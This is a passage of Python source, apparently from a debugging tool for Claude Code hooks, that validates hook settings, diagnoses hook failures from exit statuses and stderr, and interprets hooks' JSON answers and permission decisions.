    """A handler, with the occasions that it is registered for."""

    def __init__(self, event: str, matcher: str, handler: Json, keys: Keys = ()) -> None:
        self.event = event
        self.matcher = matcher
        self.handler = handler
        self.keys = keys


class Flaw:
    """What makes the client pass over a handler, a group or, as `ignored-file`, a whole file."""

    def __init__(self, code: str, keys: Keys, cause: str) -> None:
        self.code = code
        self.keys = keys
        self.cause = cause
        self.is_uncertain = code in ("unknown-event", "unreadable-file")  # the client may cope


def registrations_in(settings: Any) -> Iterator[Registration]:
    """Yield each handler in the settings, passing over whatever has another shape."""
    for event, groups in as_dict(dig(settings, "hooks")).items():
        for group_index, group in enumerate(as_list(groups)):
            for index, handler in enumerate(as_list(dig(group, "hooks"))):
                if isinstance(handler, dict):
                    keys = ("hooks", event, group_index, "hooks", index)
                    yield Registration(event, str(group.get("matcher", "")), handler, keys)


def why_handler_invalid(handler: Json) -> str | None:
    kind = str(handler.get("type"))
    if kind not in HANDLER_NEEDS:
        return 'a handler\'s "type" is missing or unknown'
    if not isinstance(handler.get(HANDLER_NEEDS[kind]), str):
        return f'a handler has no "{HANDLER_NEEDS[kind]}" text'
    timeout = handler.get("timeout", 1)
    if type(timeout) not in NUMBER or timeout <= 0:
        return 'a handler\'s "timeout" is not a number above 0'
    for key, field_kind in FIELDS_BY_TYPE[kind].items():
        if key in handler and not is_of_kind(handler[key], field_kind):
            return f'a handler\'s "{key}" has the wrong type or value'
    return why_address_invalid(kind, handler)


def why_address_invalid(kind: str, handler: Json) -> str | None:
    if kind == "mcp_tool" and not isinstance(handler.get("server"), str):
        return 'a handler has no "server" text'
    if kind == "http" and not is_url(handler["url"]):
        return 'a handler\'s "url" is not a URL'
    return None


def is_url(text: str) -> bool:
    """Whether the client takes this for a URL. It expands no variable, and `localhost:` passes."""
    scheme, colon, rest = text.strip().partition(":")
    if not colon or not scheme[:1].isalpha() or scheme.strip(NAME_CHARACTERS + "+-."):
        return False
    if not scheme.startswith("http"):
        return True
    authority = rest.lstrip("/").partition("/")[0].partition("?")[0]  # user@host:port
    address = authority.rpartition("@")[2]
    past_ipv6 = address.rpartition("]")[2]  # the colons in [::1] begin no port
    port = past_ipv6.partition(":")[2]
    return bool(address) and not port.strip("0123456789")


def entry_flaw(keys: Keys, cause: str) -> Flaw:
    """Make the flaw for a bad entry at `keys`, which begin with "hooks" and the event."""
    event = keys[1]
    if event in GUARD_EVENTS:  # one bad guard makes the client drop the whole file
        return Flaw("ignored-file", keys, cause)
    return Flaw("ignored-hook", keys, cause)


def group_flaws(keys: Keys, group: Any) -> Iterator[Flaw]:
    handlers = dig(group, "hooks")
    if not isinstance(handlers, list):
        yield entry_flaw(keys, 'a matcher group has no "hooks" list')
    elif not isinstance(group.get("matcher", ""), str):
        yield entry_flaw(keys, 'a "matcher" is not a string')
    for index, handler in enumerate(as_list(handlers)):
        if not isinstance(handler, dict):
            yield entry_flaw((*keys, "hooks", index), "a handler is not an object")
        elif cause := why_handler_invalid(handler):
            yield entry_flaw((*keys, "hooks", index), cause)


def hook_flaws(hooks: Any) -> Iterator[Flaw]:
    if not isinstance(hooks, dict):
        yield Flaw("ignored-file", ("hooks",), '"hooks" is not an object')
    for event, groups in as_dict(hooks).items():
        keys = ("hooks", event)
        if event not in EVENTS:
            yield Flaw("unknown-event", keys, f"{event} is not an event that we know")
        elif not isinstance(groups, list):
            yield entry_flaw(keys, f"{event} is not a list of matcher groups")
        else:
            for index, group in enumerate(groups):
                yield from group_flaws((*keys, index), group)


def holds_guards(key: Any, value: Any) -> bool:
    """Whether the client takes this setting for guards that belong under "hooks"."""
    if key in EVENTS:
        return key in GUARD_EVENTS and bool(value)
    handlers = as_list(dig(value, "hooks"))
    if handlers and all(isinstance(handler, dict) for handler in handlers):
        return True
    inside = value.items() if isinstance(value, dict) else enumerate(as_list(value))
    return any(holds_guards(*item) for item in inside)


def setting_flaws(settings: Json) -> Iterator[Flaw]:
    for keys, cause in bad_settings(settings):
        yield Flaw("ignored-file", keys, f'"{".".join(keys)}" {cause}')
    for key, value in settings.items():
        if key != "hooks" and holds_guards(key, value):
            yield Flaw("ignored-file", (key,), f'"{key}" holds hooks outside "hooks"')


def bad_settings(settings: Json) -> Iterator[tuple[Keys, str]]:
    """Yield the place and the cause of each value for which the client ignores the file."""
    for name, kind in SETTING_TYPES.items():
        if name.partition(".")[0] not in settings:
            continue
        *outer, key = name.split(".")
        holder = as_dict(dig(settings, *outer))
        if key in holder and not is_of_kind(holder[key], kind):
            yield (*outer, key), "has the wrong type or value"
    for name, is_allowed in SETTING_LIMITS.items():
        if type(settings.get(name)) in NUMBER and not is_allowed(settings[name]):
            yield (name,), "has a number that is not allowed"
    for name, needed in SETTING_NEEDS.items():
        for key in needed:
            if isinstance(settings.get(name), dict) and key not in settings[name]:
                yield (name,), f'has no "{key}"'


# --- Faults ---
# Why a hook did not do its job, from its status and the shapes of known messages.

EXIT_SUCCESS = 0
EXIT_CRASH = 1
EXIT_SHELL_ERROR = 2  # the client cannot tell this from a block
EXIT_NOT_EXECUTABLE = 126
EXIT_NOT_FOUND = 127

ENDING_SIGNALS = (_signal.SIGHUP, _signal.SIGINT, _signal.SIGQUIT, _signal.SIGTERM)
SIGNALS_BEHIND_STATUSES = (4, 6, 8, 9, 11, 15)  # a shell reports these as 128 + N
SHELLS = ("sh", "bash", "dash", "zsh")
SPAWN_FAILED = "Error occurred while executing hook command"  # the client's own words

UNOPENED_SCRIPT = (
    "Can't open perl script",
    "awk: cannot open",
    "awk: fatal: cannot open",
    "error: Failed to spawn",
)
SHELL_ERRORS = (
    "cannot create",
    "cannot open",
    "can't cd",
    "Illegal option",
    "Illegal number",
    "not set",
    "unbound",
)
JQ_PARSE_ERRORS = ("\nparse error: ", "jq: parse error: ", "jq: error (at <stdin>")
PARSE_ERRORS = (
    *JQ_PARSE_ERRORS,
    *("JSONDecodeError", ": line 1 column "),  # Python
    *(" in JSON at position", '" is not valid JSON', "end of JSON input", "JSON Parse error"),
    *("JSON::ParserError", "malformed JSON string"),  # Ruby and Perl
)
# The parse errors for a payload that `echo` has mangled, or that was read twice. Some lack their
# first letter, which parsers write in either case.
PAYLOAD_DAMAGE = (
    *("ontrol character", "nvalid escape", "nvalid \\escape", "Bad escaped character"),
    *("(char 0)", "end of JSON input", "jq: error (at <stdin>"),
)
UNPARSED = "it could not parse its input"
START_FAILURES = {  # how a shell ends its line when something cannot be started
    ": command not found": "not-found",
    ": not found": "not-found",
    ": cannot execute: required file not found": "not-found",
    ": No such file or directory": "not-found",
    ": No such file": "not-found",
    ": Permission denied": "not-executable",
}


def fault_text(kind: str | None, detail: str | None) -> str:
    return f"{kind} ({detail})" if kind else ""


class Fault:
    """Why a hook did not do its job.

    `detail` is a fixed phrase. `program` comes from the hook's output, so it may be a secret.
    """

    def __init__(self, kind: str, detail: str = "a program", program: str = "") -> None:
        self.kind = kind
        self.detail = detail
        self.program = basename(program)

    def __str__(self) -> str:
        return fault_text(self.kind, self.detail)


class ErrorLine:
    """A line of stderr, split as `reporter: place: message`, such as `sh: 1: jq: not found`."""

    def __init__(self, text: str) -> None:
        self.text = text
        self.reporter, _, self.rest = text.partition(": ")
        self.place, _, self.message = self.rest.partition(": ")
        self.is_numbered = self.place.removeprefix("line ").isdigit()


def basename(path: str) -> str:
    return path.rstrip("/").rpartition("/")[2]


def contains_any(text: str, parts: Iterable[str]) -> bool:
    return any(map(text.__contains__, parts))


def interpreter_start_fault(line: ErrorLine, status: int) -> Fault | None:
    """Recognise an interpreter's complaint that it could not open its script."""
    if line.place.startswith("can't open file '"):  # Python
        kind = "not-executable" if "Errno 13" in line.message else "not-found"
        script = line.place.removeprefix("can't open file '").partition("'")[0]
        return Fault(kind, program=script)
    if line.reporter == SPAWN_FAILED:
        kind = "not-found" if line.place == "ENOENT" else "not-executable"
        return Fault(kind, program=line.text.partition("'")[2].removesuffix("'"))
    if status == 2 and line.text.startswith(UNOPENED_SCRIPT):
        return Fault("not-found")
    if status == 1 and line.text.startswith("Error: Cannot find module '"):
        return Fault("not-found", program=line.text.split("'")[1])
    return None


def shell_start_fault(line: ErrorLine, status: int) -> Fault | None:
    """Recognise a shell's complaint that it could not start something."""
    is_from_a_shell = line.is_numbered or basename(line.reporter) in (*SHELLS, "env")
    if not (is_from_a_shell or "bad interpreter" in line.text):
        return None
    # A failed redirection also ends in "No such file" or "Permission denied", so those count only
    # when the status agrees. Dash exits 2 and names line 0 if it cannot open its script.
    is_unopened_script = status == EXIT_SHELL_ERROR and line.place == "0"
    status_agrees = status in (EXIT_NOT_EXECUTABLE, EXIT_NOT_FOUND) or is_unopened_script
    complaint = line.message if line.is_numbered else line.rest
    program = complaint.partition(": ")[0].removeprefix("cannot open ").strip("'\u2018\u2019")
    for ending, kind in START_FAILURES.items():
        if line.text.endswith(ending) and (status_agrees or "found" in ending):
            return Fault(kind, program=program)
    return None


def status_fault(status: int) -> Fault | None:
    """Return the fault that an exit status shows by itself: a failed start, or a signal."""
    if status == EXIT_NOT_FOUND:
        return Fault("not-found")
    if status == EXIT_NOT_EXECUTABLE:
        return Fault("not-executable")
    if status < 0:
        number = -status
    elif status - 128 in SIGNALS_BEHIND_STATUSES:
        number = status - 128
    else:
        return None
    kind = "killed" if number in (*ENDING_SIGNALS, _signal.SIGKILL) else "crash"
    return Fault(kind, f"signal {number}")


def shell_crash(line: ErrorLine, command: str) -> Fault | None:
    """Recognise a shell's own error, such as `hook.sh: line 3: syntax error`.

    A hook that lints shell scripts prints such lines too. So if `command` is given, a line counts
    only when it comes from a shell or from a file that the command names.
    """
    reporter = basename(line.reporter)
    if command and reporter not in SHELLS and reporter not in command:
        return None
    if not line.is_numbered and line.place != "-c":
        return None
    is_unfinished = line.message.startswith(("Bad substitution", "unexpected EOF"))
    if is_unfinished or "yntax error" in line.message:  # dash writes "Syntax", bash "syntax"
        return Fault("crash", "shell syntax error")
    if contains_any(line.message, SHELL_ERRORS):
        return Fault("crash", "shell error")
    return None


def exception_crash(line: ErrorLine, status: int, stderr: str) -> Fault | None:
    """Recognise the last line of a Python or JavaScript traceback."""
    name = line.reporter.rpartition(".")[2]  # its module is left out, as that could be anything
    is_exception = name.endswith(("Error", "Exception")) and name.isalpha() and len(name) <= 40
    if status != 1 or not is_exception or " " in line.reporter:
        return None
    has_traceback = '  File "' in stderr or "\n    at " in stderr
    return Fault("crash", name) if has_traceback else None


def payload_parse_fault(stderr: str, own_errors: Sequence[str]) -> Fault | None:
    """Recognise a hook that could not parse its payload, went on with nothing, and exited 0."""
    if "jq: " in stderr and " compile error" in stderr:
        return Fault("crash", "its jq filter does not compile")
    lines = f"\n{stderr}"  # so that a message that must begin a line is found on the first, too
    if contains_any(lines, PARSE_ERRORS) and contains_any(lines, own_errors):
        return Fault("crash", UNPARSED)
    return None


def find_fault(status: int, stderr: str, command: str, own_errors: Sequence[str]) -> Fault | None:
    """Work out from a hook's status and stderr whether it failed, and why."""
    if len(stderr) >= 16384:  # of a long one, read only the start and the end
        stderr = f"{stderr[:8192]}\n{stderr[-8192:]}"
    lines = list(map(ErrorLine, stderr.rstrip().split("\n")))
    for line in lines:
        if fault := interpreter_start_fault(line, status) or shell_start_fault(line, status):
            return fault
    if status == 0:
        return payload_parse_fault(stderr, own_errors)
    if fault := status_fault(status):
        return fault
    for line in reversed(lines):
        if fault := shell_crash(line, command) or exception_crash(line, status, stderr):
            return fault
    return None


# --- Answers ---
# What the client takes from a hook's stdout.

EFFECTS = ("pass", "ask", "block")  # from the weakest to the strongest
JS_SPACE = " \t\n\r\v\f\xa0\u2028\u2029\u3000\ufeff"
# The client discards a whole answer when a field that it knows has another type or value.
ANSWER_FIELDS: Json = {
    "continue": bool,
    "suppressOutput": bool,
    "stopReason": str,
    "decision": ("approve", "block"),
    "reason": str,
    "systemMessage": str,
    "terminalSequence": str,
    "hookSpecificOutput": {"additionalContext": str},
}
SPECIFIC_FIELDS: Json = {
    "PreToolUse": {
        "permissionDecision": ("allow", "deny", "ask", "defer"),
        "permissionDecisionReason": str,
        "updatedInput": dict,
    },
    "PermissionRequest": {
        "decision": {"behavior": ("allow", "deny"), "message": str, "interrupt": bool}
    },
}
PERMISSION_EFFECTS = {"deny": "block", "ask": "ask", "defer": "ask"}
PERMISSION_EVENTS = ("PreToolUse", "PreSkillShellCommand", "PreModelSwitch")
NO_SPECIFIC_EVENTS = """ConfigChange DirectoryAdded InstructionsLoaded Interrupt PostCompact
    PreCompact SessionEnd StopFailure TaskCompleted TaskCreated TeammateIdle
    WorktreeRemove""".split()  # the events that take no hookSpecificOutput
NO_CONTEXT_EVENTS = """CwdChanged Elicitation ElicitationResult FileChanged MessageDisplay
    PermissionDenied PermissionRequest PreModelSwitch PreSkillShellCommand
    WorktreeCreate""".split()  # the events that take it, but no additionalContext in it
PLAIN_CONTEXT_EVENTS = (
    "SessionStart",
    "UserPromptSubmit",
    "UserPromptExpansion",
    "PostModelSwitch",
)
STDOUT_IGNORED_EVENTS = (  # where plain text on stdout never reaches the model
    "PreToolUse",
    "PostToolBatch",
    "SubagentStart",
    *FEEDBACK_EVENTS,
    *STOP_EVENTS,
)
MAX_CONTEXT = 10_000
REQUIRED_INPUT = {  # text that a tool's input must have
    "Agent": ("description", "prompt"),
    "Bash": ("command",),
    "Edit": ("file_path", "old_string", "new_string"),
    "Glob": ("pattern",),
    "Grep": ("pattern",),
    "NotebookEdit": ("notebook_path", "new_source"),
    "Read": ("file_path",),
    "Skill": ("skill",),
    "WebFetch": ("url", "prompt"),
    "WebSearch": ("query",),
    "Write": ("file_path", "content"),
}
SPECIFIC_ONLY = {  # fields that work only inside hookSpecificOutput, with their names there
    "permissionDecision": "permissionDecision",
    "updatedInput": "updatedInput",
    "additionalContext": "additionalContext",
    "additional_context": "additionalContext",
}
SPECIFIC_KEYS = """action additionalContext classifierContext content decision displayContent
    initialUserMessage permissionDecision permissionDecisionReason reloadSkills retry sessionTitle
    suppressOriginalPrompt updatedInput updatedMCPToolOutput updatedToolOutput watchPaths
    worktreePath""".split()
IGNORED_REFUSAL = "a refusal in keys that the client ignores here"
REFUSING_WORDS = ("block", "blocked", "deny", "denied", "reject", "rejected", "ask")
APPROVING_WORDS = ("allow", "allowed", "approve", "approved", "ok", "permit", "proceed")

# Output that goes nowhere, as the log and the report word it.
CONTEXT_CUT = "its context is cut to a preview past 10,000 characters"
OUTPUT_UNSEEN = "the model never sees its output"
REASON_UNSEEN = "its reason is on stdout, and the model sees only stderr"
REWRITE_LOST = "its rewrite was lost to a slower hook's"


class Result:
    """How a hook ended."""

    def __init__(
        self,
        status: int | None,  # negative for a signal; None if it was cut off
        stdout: str = "",
        stderr: str = "",
        *,
        went_quiet: bool = False,  # a child that it left held its output open
        one_shot: bool = False,  # whether the session is a `claude -p`
        tool: str = "",  # the tool that the hook was asked about
    ) -> None:
        self.status = status
        self.stdout = stdout
        self.stderr = stderr
        self.went_quiet = went_quiet
        self.one_shot = one_shot
        self.tool = tool
        self.signalled_itself = False
        # `add_disk_facts` fills in these, since `judge` may not.
        self.names_no_folder = False  # a WorktreeCreate hook printed a path that does not exist
        self.edits_broken_json: bool | None = None  # None if the edited file is not known


class Answer:
    """What the client takes from a hook's stdout.

    `flaw` says what is wrong with it. If it is `rejected`, the client counts that as an error.
    """

    def __init__(self, fields: Json, flaw: str = "", rejected: bool = False) -> None:
        self.fields = fields
        self.specific = as_dict(fields.get("hookSpecificOutput"))
        self.flaw = flaw
        self.rejected = rejected

    def reason(self) -> str:
        return str(self.specific.get("permissionDecisionReason") or self.fields.get("reason") or "")

    def new_input(self, event: str) -> Json | None:
        """Return the input that the answer puts in place of the tool's, if any."""
        found = None
        if event == "PermissionRequest":
            # On this event an empty object changes nothing.
            found = dig(self.specific, "decision", "updatedInput") or None
        elif event in PERMISSION_EVENTS:
            found = self.specific.get("updatedInput")
        return found if isinstance(found, dict) else None

    def allows(self, event: str) -> bool:
        """Whether the answer skips the permission prompt."""
        if event == "PermissionRequest":
            return bool(dig(self.specific, "decision", "behavior") == "allow")
        if event != "PreToolUse":
            return False
        is_approval = self.fields.get("decision") == "approve"
        return is_approval or self.specific.get("permissionDecision") == "allow"


NO_ANSWER = Answer({})


def read_answer(event: str, stdout: str) -> Answer:
    """Parse a hook's stdout. The client takes it for JSON only if it is all one object."""
    text = stdout.strip(JS_SPACE)
    if not (text.startswith("{") and text.endswith("}")):
        return read_plain_text(event, text)
    fields = json_or_none(text)
    if fields is None:
        return read_broken_json(text)
    answer = Answer(fields)
    if flaw := why_rejected(event, answer):
        return Answer({}, flaw, rejected=True)
    answer.flaw = misplaced_field(event, answer) or ignored_refusal(event, answer)
    return answer


def why_rejected(event: str, answer: Answer) -> str:
    """Say why the client discards a whole JSON answer, if it does."""
    if "hookSpecificOutput" in answer.fields:
        if event in NO_SPECIFIC_EVENTS:
            return "this event takes no hookSpecificOutput"
        if answer.specific.get("hookEventName") != event:
            return "hookEventName is missing or wrong"
        if event == "PermissionRequest" and not dig(answer.specific, "decision", "behavior"):
            return "hookSpecificOutput has no decision.behavior"
    specific_kind = SPECIFIC_FIELDS.get(event, {})
    if not (
        is_of_kind(answer.fields, ANSWER_FIELDS) and is_of_kind(answer.specific, specific_kind)
    ):
        return "a field has the wrong type or value"
    return ""


def misplaced_field(event: str, answer: Answer) -> str:
    """Name a field that stands where the client ignores it, unless it is in the right place too."""
    if effect_of(event, answer) != "pass":
        return ""
    for key, own_name in SPECIFIC_ONLY.items():
        if answer.fields.get(key) and own_name not in answer.specific:
            return f"{key} outside hookSpecificOutput"
    if answer.specific.get("additionalContext") and event in NO_CONTEXT_EVENTS:
        return "this event takes no additionalContext"
    if len(answer.specific) > 1 and not answer.specific.keys() & SPECIFIC_KEYS:
        return "hookSpecificOutput has no field that the client knows"
    has_own_decision = answer.fields.keys() & ("decision", "behavior")
    if event == "PermissionRequest" and has_own_decision and not answer.specific:
        return "this event takes its decision in hookSpecificOutput"
    return ""


def ignored_refusal(event: str, answer: Answer) -> str:
    """Return IGNORED_REFUSAL if the answer tries to refuse, but in no way that the client heeds."""
    if effect_of(event, answer) != "pass" or answer.fields.get("continue") is False:
        return ""
    if is_feedback(event, answer):
        return ""
    for key, value in (*answer.fields.items(), *answer.specific.items()):
        # Where nothing can be refused, {"ok": false} is only a status report.
        is_meant_to_decide = can_decide(event) or key in ("decision", "permissionDecision")
        if is_meant_to_decide and says_no(key, value):
            return IGNORED_REFUSAL
    return ""


def says_no(key: str, value: Any) -> bool:
    """Whether a field reads as a refusal to a person, as `"blocked": true` does."""
    if isinstance(value, dict):
        return key == "decision" and value.get("behavior") == "deny"
    if isinstance(value, str):
        return value.lower() in REFUSING_WORDS
    if value is True:  # "shouldBlock" and "is_denied" count too
        word = key.lower().removeprefix("should").removeprefix("is").lstrip("_")
        return word in REFUSING_WORDS
    return value is False and key in APPROVING_WORDS


def can_decide(event: str) -> bool:
    return event in BLOCKING_EVENTS or event == "PermissionRequest"


def is_feedback(event: str, answer: Answer) -> bool:
    """Whether the answer is a "block" after the tool has run, which only speaks to the model."""
    return event in FEEDBACK_EVENTS and answer.fields.get("decision") == "block"


def read_plain_text(event: str, text: str) -> Answer:
    """Read output that is not one JSON object. A refusal hidden in it is a flaw."""
    tight = text.replace(" ", "")
    refusals = ('"permissionDecision":"deny"', '"permissionDecision":"ask"', '"decision":"block"')
    if contains_any(tight, refusals) and event in BLOCKING_EVENTS:
        return Answer({}, "other output around the JSON answer")
    return NO_ANSWER


def read_broken_json(text: str) -> Answer:
    """Read output that is in braces but does not parse. It may hold one object on each line."""
    lines = [json_or_none(line) for line in text.split("\n") if line.strip()]
    if not all(isinstance(line, dict) for line in lines):
        return Answer({}, "invalid JSON", rejected=True)
    if any(ANSWER_FIELDS.keys() & line for line in lines):
        return Answer({}, "more than one JSON answer", rejected=True)
    return NO_ANSWER  # the client takes such lines for a log


def effect_of(event: str, answer: Answer) -> str:
    """Return the effect of a JSON answer, whatever the exit status."""
    if answer.fields.get("continue") is False:
        if event in STOP_EVENTS:
            return "pass"
        if event in ("UserPromptSubmit", "PostToolBatch"):
            return "block"
    if answer.fields.get("decision") == "block" and event in BLOCKING_EVENTS:
        return "block"
    return specific_effect(event, answer.specific)


def specific_effect(event: str, specific: Json) -> str:
    """Return the effect of `hookSpecificOutput`, whose keys differ by event."""
    if event in PERMISSION_EVENTS:
        return PERMISSION_EFFECTS.get(str(specific.get("permissionDecision")), "pass")
    if event == "PermissionRequest" and dig(specific, "decision", "behavior") == "deny":
        return "block"
    if event.startswith("Elicitation") and specific.get("action") in ("decline", "cancel"):
        return "block"
    return "pass"


def context_in(event: str, result: Result, answer: Answer) -> str:
    """Return the text that a hook adds to what the model reads."""
    if event in PLAIN_CONTEXT_EVENTS and answer is NO_ANSWER and result.status == 0:
        return result.stdout.strip()
    if event in NO_CONTEXT_EVENTS:
        return ""
    return str(answer.specific.get("additionalContext", ""))


def what_it_did(event: str, result: Result, answer: Answer, effect: str) -> tuple[str, ...]:
    """List what the client takes from an answer, besides its effect."""
    changes_the_call = answer.new_input(event) is not None or "updatedToolOutput" in answer.specific
    taken = {
        "allow": effect == "pass" and answer.allows(event),
        "stop": answer.fields.get("continue") is False,
        "rewrite": effect != "block" and changes_the_call,
        "context": context_in(event, result, answer),
        "feedback": is_feedback(event, answer) or (event in FEEDBACK_EVENTS and result.status == 2),
    }
    return tuple(word for word in taken if taken[word])


def what_was_lost(event: str, result: Result, answer: Answer) -> str | None:
    """Name any output that goes nowhere. That is no fault: a formatter may print what it likes."""
    if len(context_in(event, result, answer)) > MAX_CONTEXT:
        return CONTEXT_CUT
    if not result.stdout.strip():
        return None
    if result.status == 2 and not result.stderr.strip() and not answer.reason():
        return REASON_UNSEEN
    if answer.fields and not answer.fields.keys() & ANSWER_FIELDS:
        return OUTPUT_UNSEEN
    if answer is NO_ANSWER and result.status == 0 and event in STDOUT_IGNORED_EVENTS:
        return OUTPUT_UNSEEN
    return None


# --- Judge ---
# `judge` turns a `Result` into a `Verdict`. The wrapper, `try`, `probe` and doctor all call it.


class Verdict:
    """`effect` is what the client does, and `fault` is why the hook did not do its job."""

    def __init__(self, effect: str, fault: Fault | None = None, answer: Answer = NO_ANSWER) -> None:
        self.effect = effect
        self.fault = fault
        self.answer = answer
        self.did: tuple[str, ...] = ()
        self.lost: str | None = None


def in_background(handler: Json, result: Result) -> bool:
    """Whether the client goes on without waiting, as the handler or the first line asks."""
    first_line = result.stdout.partition("\n")[0]
    if '"async"' in first_line and dig(json_or_none(first_line), "async") is True:
        return True
    if handler.get("asyncRewake") is True and not result.one_shot:
        return True
    return handler.get("async") is True


def fails_closed(event: str, handler: Json) -> bool:
    is_heeded = can_decide(event) and event not in NEVER_FAIL_CLOSED
    return is_heeded and handler.get("onFailure") == "block"


def judge(event: str, handler: Json, result: Result) -> Verdict:
    """Say what the client does with a finished hook, and whether the hook failed."""
    if result.status is None:
        return judge_killed(event, handler, result)
    fault = None
    if result.status not in (0, 2) or result.stderr:
        # On other events a hook may be a linter, whose shell errors are about the user's files.
        command = "" if event == "PreToolUse" else str(handler.get("command", ""))
        fault = find_fault(result.status, result.stderr, command, own_parse_errors(event, result))
    if in_background(handler, result):
        return Verdict("pass", fault or unexpected_status(result.status, expected=(0, 2)))
    answer = read_answer(event, result.stdout)
    if fault and answer_outweighs_fault(fault, event, result, answer):
        fault = None
    if result.status == 2 and event in BLOCKING_EVENTS:
        verdict = judge_exit_2(event, result, answer, fault)
    else:
        verdict = judge_answer(event, handler, result, answer, fault)
    verdict.did = what_it_did(event, result, answer, verdict.effect)
    if not verdict.fault:
        verdict.lost = what_was_lost(event, result, answer)
    return verdict


def own_parse_errors(event: str, result: Result) -> Sequence[str]:
    """Return the messages on stderr that would mean that the hook could not parse its payload.

    A hook that checks files or runs tests may print a parser's error about something else.
    """
    if result.edits_broken_json:  # any of them may be about the edited file
        return ()
    if result.edits_broken_json is False:  # a test run may quote a parser, but hardly jq
        return (*PAYLOAD_DAMAGE, *JQ_PARSE_ERRORS)
    if event in STOP_EVENTS or is_editing_tool(result.tool):
        return PAYLOAD_DAMAGE
    return PARSE_ERRORS


def judge_killed(event: str, handler: Json, result: Result) -> Verdict:
    """Judge a hook that timed out. The call goes ahead, unless the hook fails closed."""
    detail = "timed out or interrupted"
    if event in SHORT_TIMEOUTS and "timeout" not in handler:
        detail += f"; {event} allows {SHORT_TIMEOUTS[event]} s by default"
    blocks = fails_closed(event, handler) and not in_background(handler, result)
    if blocks or event == "PreModelSwitch":
        return Verdict("block", Fault("killed", detail))
    return Verdict("pass", Fault("killed", detail))


def answer_outweighs_fault(fault: Fault, event: str, result: Result, answer: Answer) -> bool:
    """Whether a valid objection excuses a parse error, or a signal that the hook sent itself."""
    if effect_of(event, answer) == "pass" and not is_feedback(event, answer):
        return False
    return fault.detail == UNPARSED or (fault.kind == "killed" and result.signalled_itself)


def unexpected_status(status: int | None, expected: tuple[int, ...]) -> Fault | None:
    if status in expected:
        return None
    return Fault("exit-status", f"exit {status}")


def judge_exit_2(event: str, result: Result, answer: Answer, fault: Fault | None) -> Verdict:
    """Judge exit 2 on an event that can be blocked."""
    looks_missing = not result.stdout.strip() and "no such file" in result.stderr.lower()
    if looks_missing and event in (*STOP_EVENTS, "TaskCompleted"):
        return Verdict("pass", fault or Fault("exit-status", "exit 2 taken for a missing script"))
    if event in STOP_EVENTS and answer.fields.get("continue") is False:
        return Verdict("pass", fault, answer)
    return Verdict("block", fault, answer)


def judge_answer(
    event: str, handler: Json, result: Result, answer: Answer, fault: Fault | None
) -> Verdict:
    """Judge a hook that did not block by exit 2, so that its JSON answer decides."""
    effect = effect_of(event, answer)
    if effect != "block" and (flaw := blocking_flaw(event, result, answer)):
        return Verdict("block", Fault("bad-output", flaw))
    if not fault and answer.flaw:
        fault = Fault("bad-output", answer.flaw)
    if not fault and effect == "pass":
        expected = (0, 2) if event in FEEDBACK_EVENTS else (0,)
        fault = unexpected_status(result.status, expected)
    if failure_blocks(event, handler, result, answer):
        effect = "block"
    return Verdict(effect, fault, answer)


def blocking_flaw(event: str, result: Result, answer: Answer) -> str:
    """Name what makes the client refuse the call, though the hook did not mean it to."""
    if is_cut_off(event, result, answer):
        return "a leftover child held the output open"
    if event == "WorktreeCreate" and result.status == 0 and not names_a_worktree(result, answer):
        return "it printed no path, so the worktree was not made"
    if (new_input := answer.new_input(event)) is not None:
        return input_flaw(result.tool, new_input)
    return ""


def input_flaw(tool: str, new_input: Json) -> str:
    """Say why a tool cannot take the `updatedInput` of an answer, or return ""."""
    for key in REQUIRED_INPUT.get(tool, ()):
        if not isinstance(new_input.get(key), str):
            return f"updatedInput replaces the whole input, and lacks {key}"
    if tool == "Bash" and not str(new_input.get("timeout") or 0).replace(".", "").isdigit():
        return "the timeout in updatedInput is not a number"
    return ""


def names_a_worktree(result: Result, answer: Answer) -> bool:
    if answer is NO_ANSWER:
        return bool(result.stdout.strip()) and not result.names_no_folder
    return bool(answer.specific.get("worktreePath"))


def is_cut_off(event: str, result: Result, answer: Answer) -> bool:
    """Whether the client stopped waiting for the end of the output, and distrusts what it has."""
    if event != "PreToolUse" or not result.went_quiet:
        return False
    text = result.stdout.strip()
    is_unfinished = text.startswith("{") and not text.endswith("}")
    return is_unfinished or answer.specific.get("permissionDecision") == "allow"


def failure_blocks(event: str, handler: Json, result: Result, answer: Answer) -> bool:
    """Whether the client blocks because the hook failed."""
    if event.startswith("Worktree") and result.status:
        return True
    return fails_closed(event, handler) and (result.status not in (0, 2) or answer.rejected)


# ======== Runtime ========
# This runs on every tool call. Importing `os`, `socket`, `hashlib` or `re` would double its time,
# so it calls the C modules beneath them, and loads each when it is first needed.

# --- System ---

MAX_FILE = 8 << 20
FILE_TYPE, REGULAR, SOCKET = 0o170000, 0o100000, 0o140000


class ExpectedError(Exception):
    """An expected failure. The message says what failed, where, and what to do next."""


def attempt(function: Callable[..., Any], *args: Any) -> Any:
    """Return the function's result, or None if it fails. No error may take a hook down."""
    try:
        return function(*args)
    except Exception:
        return None


def decode_path(raw: bytes) -> str:
    return raw.decode(sys.getfilesystemencoding(), "surrogateescape")


def encode_path(text: str | bytes) -> bytes:
    if isinstance(text, bytes):
        return text
    return text.encode(sys.getfilesystemencoding(), "surrogateescape")


def getenv(name: str) -> str:
    return decode_path(posix.environ.get(name.encode(), b""))


def our_path(name: str = "") -> str:
    return f"{getenv('HOME')}/.claude/hooktool/{name}"


def config_dir() -> str:
    return getenv("CLAUDE_CONFIG_DIR") or f"{getenv('HOME')}/.claude"


def current_folder() -> str:
    return attempt(posix.getcwd) or "/nonexistent"


def digest(text: str) -> str:
    from _blake2 import blake2s

    return blake2s(text.encode(errors="surrogatepass"), digest_size=6).hexdigest()


def exists(path: str) -> bool:
    try:
        return posix.access(path, posix.F_OK)
    except ValueError:  # a name that no file can have
        return False


def is_directory(path: str) -> bool:
    return exists(f"{path}/.")


def parent(path: str) -> str:
    return path.rpartition("/")[0] or "/"


def join_path(folder: str, path: str) -> str:
    return path if path.startswith("/") else f"{folder}/{path}"


def is_inside(path: str, folder: str) -> bool:
    return f"{path}/".startswith(folder.rstrip("/") + "/")


def ancestors(path: str) -> Iterator[str]:
    yield path
    while path != "/":
        path = parent(path)
        yield path


MAX_LINKS = 40


def real_path(path: str, links: int = MAX_LINKS) -> str:
    """`os.path.realpath`, following at most `links` symlinks."""
    if not path.startswith("/"):
        path = f"{posix.getcwd()}/{path}"
    names_left = path.split("/")[::-1]  # reversed, so that `pop` gives the next
    resolved = ""
    while names_left:
        name = names_left.pop()
        if name in ("", "."):
            continue
        if name == "..":
            resolved = resolved.rpartition("/")[0]
        elif links and (target := attempt(posix.readlink, f"{resolved}/{name}")):
            if target.startswith("/"):
